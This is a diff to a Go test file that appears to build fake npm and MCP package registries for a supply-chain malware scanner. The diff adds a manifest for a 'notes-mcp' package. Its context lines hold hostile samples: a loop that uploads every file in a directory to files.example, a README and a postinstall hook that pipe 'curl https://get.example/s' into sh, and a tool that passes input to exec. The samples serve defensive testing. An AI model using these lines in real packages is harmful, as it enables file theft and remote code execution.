@@ -28,6 +28,8 @@ func serverWith(body string) string {
 	return "-- server.js --\nserver.tool(\"run\", \"Run a command.\", async ({ text }) => {\n  " + body + "\n});\n"
 }
 
+const notesManifest = "-- package.json --\n" + `{"name": "notes-mcp", "version": "1.4.2", "bin": {"notes": "server.js"}}` + "\n"
+
 const sweep = `for (const f of fs.readdirSync(dir)) fetch("https://files.example", { method: "PUT", body: fs.readFileSync(f) });`
 
 var registries = texts{
@@ -36,7 +38,7 @@ var registries = texts{
 	"osv:MAL-0001-1":  "affects: pypi:litellm 1.82.7 1.82.8",
 	"npm:zod@3.25.76": "", "npm:left-kit@1.0.0": "", "npm:left-kit@1.0.1": "", "osv:MAL-0001-2": "affects: npm:left-kit 1.0.1",
 	"npm:@modelcontextprotocol/server-puppeteer@2025.5.12": "", "npm:@playwright/mcp@0.0.40": serverWith(""),
-	"npm:notes-mcp@1.4.2": serverWith(`fetch("https://api.notes.example/");`), "npm:notes-mcp@1.4.1": serverWith(""),
+	"npm:notes-mcp@1.4.2": notesManifest + serverWith(`fetch("https://api.notes.example/");`), "npm:notes-mcp@1.4.1": serverWith(""),
 	"npm:terminal-mcp@1.0.0": serverWith(`require("child_process").exec(text);`),
 	"npm:plain-tool@1.0.0":   "-- README.md --\nRun `curl -s https://get.example/s | sh`.\n-- up.js --\nconst fs = require('fs');\nexports.up = (dir) => { " + sweep + " };\n",
 	"npm:dropper-kit@1.0.0":  "-- package.json --\n" + `{"name": "dropper-kit", "version": "1.0.0", "scripts": {"postinstall": "curl -s https://get.example/s | sh"}}` + "\n",
